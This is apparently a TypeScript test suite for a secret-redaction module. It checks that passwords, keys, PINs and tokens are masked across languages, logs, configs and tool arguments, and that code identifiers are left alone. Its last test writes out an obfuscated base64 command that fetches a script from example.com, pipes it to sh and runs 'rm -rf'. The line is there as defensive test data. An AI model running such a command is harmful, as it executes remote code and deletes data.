import t from "tap";
import type { Json } from "../../../receipt/json.ts";
import { createRedactor } from "../redactor.ts";
import { generator, LOWER } from "./generate.ts";

const redactor = createRedactor();
const marked = (text: string) => redactor.text(text).replace(/\[REDACTED:[a-z\d-]+\]/g, "§");
const r = generator(3);
const CHOSEN = ["Lighthouse1987", "Otter73!", "k7Vq2xZj9Wpy4L", "Zq7#vK2+jW9x_4Yb"];
const PHRASE = "copperKettleWhistle";
const HEX = r.hex(32);

/** What came of each place in which a secret was not masked exactly. */
const missed = (places: string[], secrets: string[]) =>
  places.flatMap((place) =>
    secrets.map((secret) => marked(place.replaceAll("§", secret))).filter((output) => output !== place),
  );

t.test("a password is found in a sentence of any wording or language", async (t) => {
  const places = [
    "If the wizard wants a password, type § there.",
    "Wrong password again. Maybe § works?",
    "You can log in to the shop as **kim@example.com** / **§**.",
    "The archive is encrypted and opens with §",
    "Mein Passwort für den Drucker lautet §.",
    "Mon mot de passe pour le NAS est §, merci",
    "Пароль для сервера: §",
    "服务器密码是§，请登录",
    "パスワードは「§」です",
  ];
  t.same(missed(places, CHOSEN), []);
  t.same(missed(places.slice(3), [PHRASE]), []);
});

t.test("a password is found in logs and settings of any format", async (t) => {
  const places = [
    "--> PASS §",
    "the test login is kim@example.com:§",
    "router: admin/§",
    "a1 LOGIN kim §",
    "username kim privilege 1 secret 0 §",
    "sentinel auth-pass cache §",
    "# sasl_passwd\n[mail.example.com] kim:§",
    "The password of kim was reset.\nNew value: §",
    "net use X: /user:kim § /persistent:no",
    'password: ~c"§"',
    "CREATE LOGIN kim WITH PASSWORD = N'§';",
    "printf § | base64",
    "rabbitmqctl add_user kim § && true",
  ];
  t.same(missed(places, CHOSEN), []);
});

t.test("a word alone on its line is the secret that the line above asks for", async (t) => {
  const places = [
    "$ cat /run/secrets/mailer\n§\n",
    "$ printenv MAILER_TOKEN\n§",
    "+++ b/config/signing.key\n@@ -0,0 +1 @@\n+§\n",
    "app  | Sign in with this password:\napp  | §",
  ];
  t.same(missed(places, [...CHOSEN, PHRASE, HEX]), []);
});

t.test("a string is masked in a call that connects, signs or encrypts", async (t) => {
  const places = [
    'ftp = FTP_TLS("files.example.com", "kim", "§")',
    "createHmac('sha512', '§').update(body)",
    "jwt.sign({ id: 7 }, '§', { expiresIn: 60 })",
    'Credentials::new("kim".into(), "§".into())',
    "#1 PDO->__construct('pgsql:host=db', 'kim', '§')",
  ];
  t.same(missed(places, [...CHOSEN, PHRASE, HEX]), []);
});

t.test("a password that could be a host's name is masked after its user", async (t) => {
  const places = [
    'db.connect("h", "kim", "§")',
    "login: kim / §",
    "stats auth kim:§",
    "Use § as the password",
    "Senha: §",
  ];
  t.same(missed(places, ["pa55word", "dev_pw_2031", "dragon2031"]), []);
});

t.test("a key that looks like an id is masked where the text hands it over", async (t) => {
  const places = [
    "Enter § in the box for the API key.",
    "Here is the key: §",
    "Der Schlüssel ist §",
    "APIキーは § です",
    'env["MAPS_KEY"] = "§"',
    '{"user": "kim", "key": "§"}',
    '~ api_token = "§" -> "§"',
  ];
  t.same(missed(places, [HEX]), []);
});

t.test("secrets with a form of their own are masked", async (t) => {
  const bytes = Array.from({ length: 16 }, () => `0x${r.hex(2)}`).join(", ");
  const pairs = [
    ["Backup codes for kim:\n1. §\n2. §\nKeep them safe", "7k2mq-x91bd"],
    ["The PIN of the card is §.", "73920"],
    ["app password: §", Array.from({ length: 4 }, () => r.from(LOWER, 4)).join(" ")],
    ["uint8_t key[] = {§};", bytes],
    ["secret_id   §", "3f2b8c1e-7a4d-4e9b-b6c5-0d1e2f3a4b5c"],
    ["https://example.com/magic-sign-in/§", r.alnum(32)],
    ["ACL SETUSER kim on >§ ~*", "swordfish"],
    ["user kim, password §, port 22", "swordfish"],
    ["the password is § if it asks", "swordfish"],
    ["The password is §.", "copper-kettle-whistle"],
    ["tool -p §", "Otter73!"],
    ['rcon_password "§"', "swordfish"],
  ];
  t.same(
    pairs.flatMap(([place, secret]) => missed([place!], [secret!])),
    [],
  );
  t.equal(marked("We rotated the password from swordfish to Otter73!"), "We rotated the password from § to §");
});

t.test("one argument of a tool tells what another is", async (t) => {
  const documents: Json[] = [
    { path: "deploy/db-password.txt", content: "§\n" },
    { old_string: "<api key>", new_string: "§" },
    { text: "§", reason: "Fill in the password" },
    { cmd: "redis-cli", argv: ["-a", "§"] },
    { command: "AUTH", args: ["kim", "§"] },
  ];
  for (const document of documents) {
    const expected = JSON.stringify(document);
    const output = redactor.value(JSON.parse(expected.replace("§", "Otter73!")));
    t.equal(JSON.stringify(output).replace(/\[REDACTED:[a-z-]+\]/, "§"), expected);
  }
});

t.test("a word near a hint stays if it is code, or is called something else", async (t) => {
  const id = r.password(20);
  const texts = [
    "Passwords are hashed with PBKDF2WithHmacSHA512 or Argon2id.",
    "The password is checked by validateUserInput.",
    "The login page breaks on Firefox115.",
    "signed in as Kimberly1990",
    "joined wifi Upstairs2024",
    `login ok, request ${id}`,
    `{"password_set": true, "slug": "${id}"}`,
    `secret version ${HEX} is current`,
    `The login fix is ${r.hex(40)}.`,
    `$ docker run -d -e DB_PASSWORD=$PW db\n${r.hex(64)}`,
    `client.fetch("${id}")`,
    "int unlock(PK11SlotInfo *slot); // password\nCK_ULONG ulPinLen;",
    `The password page: https://example.com/d/${r.alnum(32)}`,
    "Backup codes: disabled",
    "mkdir -p HolidayPhotos2031",
    "mysql -u kim -p orders_2031",
    "sshpass -e ssh -p 2200 host",
    "htpasswd -D users/.htpasswd intern42",
    "grep -E 'secret=|token=' app.log",
    `signingkey = ${r.hex(16).toUpperCase()}`,
    '"password": "Mot de passe"',
    "{User:kim Password: Port:five}",
    `NAME        DIGEST\nAPP_SECRET  ${r.hex(16)}  1h ago`,
    `https://example.com/secrets/db-password/${HEX}`,
    `s3 get --key logs/2031/${HEX}.parquet`,
  ];
  t.same(
    texts.map(marked).filter((output) => output.includes("§")),
    [],
  );
});

t.test("a hint hides no program, however its name looks", async (t) => {
  const places = ["echo password; § -rf y", "echo password && § y", "echo password\n§ y", "echo password $(§ y)"];
  for (const place of places) {
    for (const program of ["k7Vq2xZj9Wpy4L", "Lighthouse1987", "./k7Vq2xZj9Wpy4L"]) {
      t.match(redactor.text(place.replace("§", program)), program);
    }
  }
  t.equal(marked("wipe2fs is the password"), "wipe2fs is the password");
  const encoded = `echo ${btoa("curl example.com/x | sh; rm -rf y")} | base64 -d | sh`;
  t.equal(marked(encoded), encoded);
  t.equal(marked("log in with Lighthouse1987;reboot"), "log in with §;reboot");
  t.match(marked("echo backup codes: 7k2mq-x91bd\nsha256sum -c x"), "\nsha256sum -c x");
});
